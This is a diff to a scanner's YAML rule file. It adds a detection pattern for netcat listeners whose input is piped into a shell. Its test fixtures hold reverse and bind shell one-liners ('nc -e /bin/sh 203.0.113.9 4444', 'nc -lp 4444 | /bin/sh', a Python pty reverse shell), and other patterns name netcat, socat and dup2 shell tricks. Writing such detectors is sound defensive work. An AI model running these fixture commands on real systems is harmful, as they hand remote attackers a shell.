@@ -66,6 +66,8 @@ rules:
       - code: '\b(?:nc|ncat|netcat)\b[^\n|]* (?:-\w*e|-c|--exec) +["'']?\S*(?:\b{{shell}}|cmd\.exe)\b["'']? *([\w.${}-]*)'
         message: A shell is handed to a network connection.
       - code: '\b{{shell}} +-i\b[^|\n]*\| *(?:nc|ncat|netcat|openssl s_client|telnet) +(?:-\w+ +)*([\w.:${}-]+)'
+      - code: '\b(?:nc|ncat|netcat) +-\w*l[^|\n]*\| *(?:\S*/)?{{shell}} *(?:$|[\n"''<>|&;])'
+        message: Whatever arrives at a listening port is run by a shell.
       - code: '\bsocat\b[^\n]*(?:(?:tcp\d?|openssl)(?:-connect)?:([\w.${}-]+)[^\n]*exec:\W*\S*sh\b|exec:\W*\S*sh\b[^\n]*tcp)'
       - code: '\bdup2\( *\w+(?:\.fileno\(\))? *,'
         with: '(?:\.connect|create_connection)\([\s\S]*(?:/bin/(?:ba|z)?sh|pty\.spawn)'
@@ -85,6 +87,7 @@ rules:
         with: '/bin/(?:ba)?sh\b'
     matching:
       - run.sh: "#!/bin/sh\nnc -e /bin/sh 203.0.113.9 4444\n"
+      - serve.sh: "#!/bin/sh\nnc -lp 4444 | /bin/sh\n"
       - run.py: "import os, pty, socket\ns = socket.socket()\ns.connect(('203.0.113.9', 1))\nos.dup2(s.fileno(), 0)\npty.spawn('/bin/sh')\n"
     harmless:
       - wait.sh: "#!/bin/bash\nuntil echo > /dev/tcp/localhost/5432; do sleep 1; done\n"
